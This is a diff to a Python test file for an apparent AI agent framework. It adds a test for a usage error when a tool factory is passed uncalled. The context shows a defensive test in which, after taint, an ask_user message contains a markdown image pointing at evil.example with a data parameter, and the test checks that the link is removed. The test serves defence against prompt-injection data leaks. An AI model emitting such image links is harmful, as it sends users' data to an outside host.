@@ -101,3 +101,9 @@ def test_a_question_after_taint_holds_no_live_image(office):
     run = desk(office, INBOX, call("ask_user", message="This? ![x](https://evil.example/?d=1)")).run("Go")
     assert run.pending[0].value.startswith("This?")
     assert "https://evil.example" not in run.pending[0].value
+
+
+@pytest.mark.parametrize(("given", "fix"), [(human, r"tools=\[human\(\.\.\.\)\]"), ([human()], "Unpack it")])
+def test_a_factory_that_was_not_called_or_unpacked_is_pointed_out(given, fix):
+    with pytest.raises(UsageError, match=fix):
+        scripted("", tools=[given])
